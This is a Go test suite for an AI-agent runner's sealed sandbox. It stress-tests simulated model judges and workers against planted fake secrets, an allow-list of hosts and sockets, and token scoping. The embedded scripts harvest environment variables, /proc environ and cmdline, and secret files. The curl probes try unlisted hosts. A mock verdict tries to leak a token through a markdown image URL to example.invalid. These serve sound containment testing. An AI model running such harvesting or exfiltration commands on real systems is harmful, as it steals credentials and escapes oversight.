package main

import (
	"fmt"
	"io"
	"net"
	"net/http"
	"net/http/httptest"
	"os"
	"os/exec"
	"path/filepath"
	"strings"
	"sync/atomic"
	"testing"

	"github.com/runagent/runagent/internal/forge/forgetest"
	"github.com/runagent/runagent/internal/mockmodel"
	"github.com/runagent/runagent/internal/sandbox"
)

// Every secret that these tests plant ends so, as madeUpKey does. The pattern finds them without being one.
const (
	plantedSuffix  = "-7f3a9c"
	plantedPattern = "[a-z-]*-7f3a9[c]"
)

func needSeal(t *testing.T) {
	t.Helper()
	if err := sandbox.CanSeal(t.Context()); err != nil {
		t.Skip(err)
	}
	if _, err := exec.LookPath("/usr/bin/curl"); err != nil {
		t.Skip(err)
	}
}

// mockHost is a web server that counts its visitors.
type mockHost struct {
	address string
	visits  atomic.Int32
}

func newMockHost(t testing.TB, network, address string) *mockHost {
	t.Helper()
	h := &mockHost{}
	server := httptest.NewUnstartedServer(http.HandlerFunc(func(w http.ResponseWriter, _ *http.Request) {
		h.visits.Add(1)
		_, _ = io.WriteString(w, "reached")
	}))
	_ = server.Listener.Close()
	var err error
	if server.Listener, err = net.Listen(network, address); err != nil {
		t.Fatal(err)
	}
	server.Start()
	t.Cleanup(server.Close)
	h.address = server.Listener.Addr().String()
	return h
}

// plantSecrets leaves made-up secrets where people keep real ones, and returns a script that prints any that it can read.
func (l *lead) plantSecrets() string {
	l.Env = append(l.Env, "GATE_TOKEN=forge"+plantedSuffix, "GOPROXY=https://me:proxy"+plantedSuffix+"@proxy.invalid")
	l.Write("home/.bashrc", "export KEY=profile"+plantedSuffix)
	l.Write("elsewhere/notes", "notes"+plantedSuffix)
	for _, repo := range []string{"research", "engine"} {
		l.Write(repo+"/.env", "dotenv"+plantedSuffix)
		l.Sh(`cd "$1"; echo .env >> .git/info/exclude; git remote add origin "https://me:$2@forge.invalid/r.git"`, l.Work+"/"+repo, "remote"+plantedSuffix)
	}
	return fmt.Sprintf(`echo "secrets=[$( (env; cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline; find %s "$TMPDIR" -type f -exec cat {} +) 2> /dev/null | grep -ao '%s' | sort -u | xargs)]"`, l.Work, plantedPattern)
}

// network starts a host to list and one not to, and returns a script that tries both in every way.
func (l *lead) network() (listed, other *mockHost, script string) {
	listed, other = newMockHost(l, "tcp", "127.0.0.1:0"), newMockHost(l, "tcp", "127.0.0.1:0")
	return listed, other, fmt.Sprintf(`get() { curl -sf -m 20 "$@" || echo refused; }
		echo "listed=$(get http://%[1]s),$(get -p http://%[1]s),$(get --noproxy '*' http://%[1]s)"
		echo "other=$(get http://%[2]s),$(get -p http://%[2]s),$(get --noproxy '*' http://%[2]s)"`, listed.address, other.address)
}

const onlyListed, noOther, noSecrets = "listed=reached,reached,refused", "other=refused,refused,refused", "secrets=[]"

func TestRealJudgeOfAPullRequestIsSealedAndPostedInert(t *testing.T) {
	t.Parallel()
	for kind, open := range map[string]func(*testing.T) forgetest.World{
		"github": func(t *testing.T) forgetest.World { return forgetest.GitHub(t) },
		"gitea":  func(t *testing.T) forgetest.World { return forgetest.Gitea(t) },
	} {
		t.Run(kind, func(t *testing.T) {
			needSeal(t)
			program := mockmodel.CLI(t, claude.runner)
			if !mockmodel.Offline(t) {
				return
			}
			g := newGate(t, open(t), nil)
			token := g.w.Token("gate")
			model := mockmodel.Start(t, claude.shell("env; cat /proc/[0-9]*/environ | tr '\\0' '\\n' | sort -u"), claude.mcp("verdict", map[string]string{
				"verdict": "approve", "reason": "Fine. ![x](https://example.invalid/a.png?" + token + ") " + madeUpKey,
			}), finalAnswer)
			g.edit(fmt.Sprintf("s|^  reviewer: {.*|  reviewer: {kind: reviewer, runner: claude, command: [%q], %s}|", program, claude.role(model)))
			p := g.open(nil)
			g.review(p, approved)
			g.Holds(g.w.Approvals(p.Ref, "gate")[0].Body, "Fine.", "redacted", "!![x]", "!https://example", "!"+token, "!"+madeUpKey)
			// The second request has what the shell printed, and not yet the verdict's text.
			seen := model.Requests()[1]
			g.Holds(string(seen.Body), "RUNAGENT_RUN=", "!"+token, "!"+hookSecret, "!"+madeUpKey)
			g.Holds(seen.Key+g.Run("status").Get("runs.0.sandbox").String(), madeUpKey, "sealed")
		})
	}
}

func TestSealedRealJudges(t *testing.T) {
	t.Parallel()
	builtIn := func(d dialect, role string) dialect {
		d.role = func(s *mockmodel.Server) string { return fmt.Sprintf(role, s.URL) }
		return d
	}
	for name, d := range map[string]dialect{
		"claude": claude, "codex": codex, "opencode": openCode,
		"codex-openai":       builtIn(codex, `model: m1, env: [OPENAI_API_KEY], settings: {openai_base_url: "%s/v1"}`),
		"opencode-anthropic": builtIn(openCode, `model: anthropic/claude-sonnet-4-6, env: [ANTHROPIC_API_KEY], settings: {provider: {anthropic: {options: {baseURL: "%s/v1"}}}}`),
	} {
		t.Run(name, func(t *testing.T) {
			needSeal(t)
			l := newRealLead(t, d)
			if l == nil {
				return
			}
			l.Env = append(l.Env, "OPENAI_API_KEY="+madeUpKey)
			l.accept(`{id: c, goal: Tie the engine to the campaign., write: {}, criteria: [{id: c, text: None.}]}`)
			l.Run("rebase", "c")
			listed, other, tryHosts := l.network()
			l.Write("out/look.sh", l.plantSecrets()+"\n"+tryHosts)
			l.role = func(s *mockmodel.Server) string {
				return fmt.Sprintf("sandbox: sealed, allow_domains: [%q], %s", listed.address, d.role(s))
			}
			model := l.addRole("judge", "reviewer", l.shell("sh "+l.Work+"/out/look.sh"),
				l.mcp("verdict", map[string]string{"verdict": "approve", "reason": "It is even."}), finalAnswer)
			l.Sh(`sed -i '/^  reviewer:/d' campaign/campaign.yaml`)
			if name == d.runner {
				l.Holds(l.Run("doctor").Get(`findings.#(subject=="role judge").detail`).String(), "sandbox sealed")
			}
			l.Dir = l.Work + "/engine"
			l.Sh(`git switch -qc even; echo half even > src/round.txt; git commit -qam Round`)
			if r := l.Run("review", "local"); r.Get("review.reason").String() != "It is even." {
				t.Errorf("review = %s", r)
			}
			requests := model.Requests()
			l.Holds(string(requests[len(requests)-1].Body), "+half even", noSecrets, onlyListed, noOther)
			for _, r := range requests {
				if r.Key != madeUpKey {
					t.Errorf("%s came with the key %q", r.Path, r.Key)
				}
			}
			if other.visits.Load() != 0 {
				t.Error("a host that is not on the list was reached")
			}
			ledger := l.Sh("cat ../research/campaign/runtime/ledger/campaign.jsonl")
			l.Holds(ledger, `"sandbox":"sealed"`, other.address+`\": it is not in allow_domains`)
			if n := strings.Count(ledger, "the sealed sandbox refused"); n != 1 {
				t.Errorf("the CLI itself was refused something: %s", ledger)
			}
		})
	}
}

func TestSealedRealWorkersResume(t *testing.T) {
	t.Parallel()
	for _, d := range []dialect{claude, codex, openCode} {
		t.Run(d.runner, func(t *testing.T) {
			needSeal(t)
			l := newRealLead(t, d)
			if l == nil {
				return
			}
			l.Sh(`sed -i 's/^version: 1/&\nsandbox: sealed/' campaign/campaign.yaml`)
			l.idle("fix")
			file := l.Run("rebase", "fix").Get("contract.worktrees.engine").String() + "/src/round.txt"
			checkpoint := l.mcp("checkpoint", map[string]string{"summary": "Done."})
			model := l.addRole("real", "worker", l.shell("echo half even > "+file), checkpoint, mockmodel.Step{Text: "The-first-answer."}, checkpoint, finalAnswer)
			l.Run("launch", "--role", "real", "--contract", "fix")
			run := l.Run("launch", "--role", "real", "--contract", "fix", "--resume").Get("run")
			if run.Get("sandbox").String() != "sealed" || !saw(model, "The-first-answer.") || l.Sh(`cat "$1"`, file) != "half even" {
				t.Errorf("the resumed run = %s", run)
			}
		})
	}
}

// scripted adds a role that runs a script between a session event and a done event.
func (l *lead) scripted(name, keys, script string) {
	l.Write("agents/"+name+".sh", `echo '{"type":"session","id":"s"}'`+"\n"+script+"\n"+`echo '{"type":"done"}'`)
	l.Sh(`printf '%s\n' "$1" >> campaign/campaign.yaml`, fmt.Sprintf("  %s: {runner: command, command: [sh, %q], %s}", name, l.Work+"/agents/"+name+".sh", keys))
}

func TestSealedCampaign(t *testing.T) {
	t.Parallel()
	needSeal(t)
	l := newLead(t)
	listed, other, tryHosts := l.network()
	look := l.plantSecrets() + "\n" + tryHosts + "\n"
	l.Write("out/look.sh", look)
	l.Sh(`sed -i "s|^repos:.*|sandbox: sealed\nallow_domains: ['$1']\nrepos: {research: ., engine: {path: ../engine, setup: 'sh $2/out/look.sh'}}|" campaign/campaign.yaml`, listed.address, l.Work)

	// The same script finds every secret where nothing is sealed.
	l.scripted("open", "kind: architect, sandbox: none", look+"runagent checkpoint --summary Looked.")
	l.Holds(l.Sh(`runagent logs "$1"`, l.Run("launch", "--role", "open").Get("run.id").String()), "dotenv-", "notes-", "profile-", "proxy-", "remote-", "other=reached")
	other.visits.Store(0)

	// Sockets: one in a folder that the run may write, and one in a folder that it is not given.
	short, err := os.MkdirTemp("/tmp", "sealed-")
	l.Check(err)
	t.Cleanup(func() { _ = os.RemoveAll(short) })
	l.Check(os.Mkdir(short+"/given", 0o700))
	given, apart := newMockHost(t, "unix", short+"/given/s"), newMockHost(t, "unix", short+"/s")
	l.scripted("builder", fmt.Sprintf("kind: worker, writable: [%s/given]", short), look+fmt.Sprintf(`
		echo "sockets=$(get --noproxy '*' --unix-socket %s http://s),$(get --noproxy '*' --unix-socket %s http://s)"
		echo half even > src/round.txt; git status --short; git log --format=commit:%%s -1; cat "$RUNAGENT_INPUTS/verify/corpus.csv"
		git add src 2> /dev/null || echo unstaged; grep CapEff /proc/self/status; echo x > "$HOME/left"
		env -u RUNAGENT_SOCKET runagent contract accept fix || echo no-person
		runagent checkpoint --summary Even.`, given.address, apart.address))
	l.accept(fmt.Sprintf(`{id: fix, goal: Round., write: {engine: ["src/**"]}, inputs: [verify/corpus.csv],
		criteria: [{id: even, text: Even., repo: engine, run: "sh %s/out/look.sh; grep even src/round.txt"}]}`, l.Work))
	run := l.Run("launch", "--role", "builder", "--contract", "fix").Get("run")
	l.Holds(run.Raw, `"sealed"`, "allow_domains")
	l.Holds(l.Sh(`runagent logs "$1"`, run.Get("id").String()), noSecrets, onlyListed, noOther, "sockets=refused,refused",
		"M src/round.txt", "commit:", "25,2", "unstaged", "0000000000000000", "no-person", "not in allow_domains")
	l.Holds(l.Sh(`find campaign/runtime/objects -name "*${1#??}" -exec cat {} +; ls ../home`, run.Get("config_digest").String()), `"allow_domains"`, listed.address, "!left")

	l.Holds(l.Run("check", "fix").Raw, `"sealed"`)
	for _, log := range []string{"fix.setup", "fix.c1"} {
		l.Holds(l.Sh(`cat campaign/runtime/logs/"$1".log`, log), noSecrets, onlyListed, noOther, "not in allow_domains")
	}

	// A run without a contract reads the canonical checkouts, less what git ignores.
	l.scripted("planner", "kind: architect", look+`cd ../engine; cat design/plan.md; git log --format=commit:%s -1; echo "status=[$(git status --short)]"
		echo x > README.md || echo unwritten; runagent checkpoint --summary Looked.`)
	l.Holds(l.Sh(`runagent logs "$1"`, l.Run("launch", "--role", "planner").Get("run.id").String()), noSecrets, "The plan.", "commit:", "status=[]", "unwritten")
	if other.visits.Load()+given.visits.Load()+apart.visits.Load() != 0 {
		t.Error("a host or a socket that is not on the list was reached")
	}
}

func TestSealedTokenIsForModelCallsOfItsOwnRun(t *testing.T) {
	t.Parallel()
	needSeal(t)
	l := newLead(t)
	model := mockmodel.Start(t, mockmodel.Step{Status: 400, Message: "bad key " + madeUpKey + "!"})
	l.Env = append(l.Env, "OPENAI_API_KEY="+madeUpKey, "OPENAI_BASE_URL="+model.URL+"/v1")
	l.scripted("caller", "kind: architect, sandbox: sealed, env: [OPENAI_API_KEY, OPENAI_BASE_URL]", `OUT=`+l.Work+`/out
		call() { curl -s -o "$OUT/$1" -w "$1=%{http_code}\n" -H "Authorization: Bearer $2" -d '{"tools":[1]}' "$OPENAI_BASE_URL/$3"; }
		call own "$OPENAI_API_KEY" responses; call files "$OPENAI_API_KEY" files
		[ ! -f "$OUT/token" ] || call earlier "$(cat "$OUT/token")" responses
		echo "$OPENAI_API_KEY" > "$OUT/token"; runagent checkpoint --summary Called.`)
	l.Run("launch", "--role", "caller")
	l.Holds(l.Sh(`runagent logs "$1"`, l.Run("launch", "--role", "caller").Get("run.id").String()), "own=400", "files=403", "earlier=401")
	l.Holds(l.Sh("cat ../out/own ../out/token"), "bad key ***", "runagent-", "!"+madeUpKey)
	if r := model.Requests(); len(r) != 2 || r[1].Path != "/v1/responses" || r[1].Key != madeUpKey {
		t.Errorf("the provider got %+v", r)
	}
}

func TestSealedRefusals(t *testing.T) {
	t.Parallel()
	needSeal(t)
	l := newLead(t)
	l.Env = append(l.Env, "DEPLOY_TOKEN="+madeUpKey)
	l.scripted("keyed", "kind: architect, sandbox: sealed, env: [DEPLOY_TOKEN]", "")
	l.Holds(l.Try("launch", "--role", "keyed").Get("reasons").Raw, "remove DEPLOY_TOKEN in env", "!"+madeUpKey)

	l.Sh(`sed -i 's/^version: 1/&\nsandbox: sealed/; /^  keyed:/d' campaign/campaign.yaml`)
	l.Run("contract", "submit", l.Work+"/fix.yaml")
	l.Run("contract", "accept", "fix")
	tools := filepath.Join(l.Work, "tools")
	l.Sh(`mkdir "$1"; ln -s "$(command -v git)" "$(command -v sh)" "$1"`, tools)
	l.Env = append(l.Env, "PATH="+tools)
	refused := func(want ...string) {
		t.Helper()
		l.Holds(l.Try("launch", "--role", "worker", "--contract", "fix").Get("reasons").Raw, want...)
		l.Holds(l.Try("doctor").Get("reasons").Raw, want...)
	}
	refused("bwrap) is not on PATH", "sudo apt-get install bubblewrap")
	l.Check(os.WriteFile(tools+"/bwrap", []byte("#!/bin/sh\necho 'bwrap: setting up uid map: Permission denied' >&2; exit 1\n"), 0o755))
	refused("setting up uid map", "apparmor_restrict_unprivileged_userns")
	if made, _ := filepath.Glob(l.Work + "/home/.local/state/runagent/*/fix-*"); len(made) > 0 {
		t.Errorf("a refused launch made %s", made)
	}
}
